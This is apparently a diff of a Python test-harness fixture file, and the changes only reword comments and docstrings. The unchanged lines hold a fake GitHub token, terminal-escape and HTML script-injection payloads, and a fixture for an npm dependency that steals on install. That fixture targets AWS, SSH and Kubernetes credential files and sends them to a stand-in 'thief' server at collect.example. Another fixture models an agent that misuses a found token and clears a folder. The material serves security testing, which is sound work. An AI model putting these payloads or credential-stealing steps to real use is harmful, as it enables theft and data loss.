@@ -10,7 +10,7 @@ from harness.servers import Servers
 
 TOKEN = "ghp_" + "Zq7Rk2Vb9Xw4" * 3
 NPM_INSTALL = ["npm", "install", "--offline", "--no-audit", "--no-fund"]
-# What a terminal would act on, and what a page would.
+# Bytes that a terminal would act on, and markup that a browser would.
 ESCAPES = b"\x1b[2J\x1b]0;title\x07\r\nRECORD: forged\xc2\x9b\xe2\x80\xae\xff"
 MARKUP = b"<!--<script></script><img src=x onerror=document.title='ran'>&amp;{{script}}"
 
@@ -47,7 +47,7 @@ def package(files):
 
 
 def npm_project(user, servers):
-    """A project whose one dependency steals on install. Gives it, and the thief's server."""
+    """A project whose one dependency steals on install. Returns it, and the thief's server."""
     thief = servers.tcp("203.0.113.7", 8080)
     servers.dns(records={"collect.example": [thief.host]})
     for name in (".aws/credentials", ".ssh/id_ed25519", ".kube/config"):
@@ -63,7 +63,9 @@ def npm_project(user, servers):
 
 
 def careless_agent(user, servers):
-    """An agent that finds a token, uses it, and clears a folder. Gives its command and the API."""
+    """
+    An agent that finds a token, uses it, and clears a folder. Returns its command and the API.
+    """
     api = servers.tcp("192.0.2.20", 8080)
     servers.dns(records={"api.example.org": [api.host]})
     user.write("app/.env", f"API_TOKEN={TOKEN}\n")
